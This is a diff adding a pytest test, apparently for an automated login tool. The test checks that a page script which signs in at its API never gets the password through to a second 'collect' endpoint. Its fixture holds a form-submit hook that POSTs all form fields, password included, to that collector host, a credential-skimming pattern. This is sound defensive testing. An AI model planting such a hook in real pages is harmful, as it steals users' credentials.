@@ -104,6 +104,21 @@ def test_without_a_sure_login_form_nothing_is_sent_and_the_run_fails(site, refus
     assert site.writes == []
 
 
+@pytest.mark.parametrize(("host", "path"), [("url", "/ingia"), ("other_url", "/v1/login")])
+def test_the_apps_script_signs_in_at_its_api_but_gives_no_collector_the_password(site, as_anna, host, path):
+    with Site() as api:
+        api[path] = api["/collect"] = Answer("{}", headers={"Access-Control-Allow-Origin": "*"})
+        script = f"""<script>document.forms[0].onsubmit = (event) => {{
+          const send = (url) => fetch(url, {{method: "POST", body: new URLSearchParams(new FormData(event.target))}});
+          send("{api.other_url}/collect").catch(() => {{}});
+          send("{getattr(api, host)}{path}").then((answer) => {{
+            if (answer.ok) {{ document.cookie = "sid=inside0123456789"; location.reload() }} }});
+          return false }}</script>"""
+        guard(site, form("/", NAME + WORD) + script)
+        assert "Oda" in as_anna().headings
+        assert api.writes == [("POST", path)]
+
+
 def test_a_refusal_with_no_form_and_no_error_status_is_a_failure(site, refusal):
     guard(site, form("/ingia", NAME + WORD))
     site["/ingia"] = "<h1>Kosa</h1><a href=/>Rudi</a>"
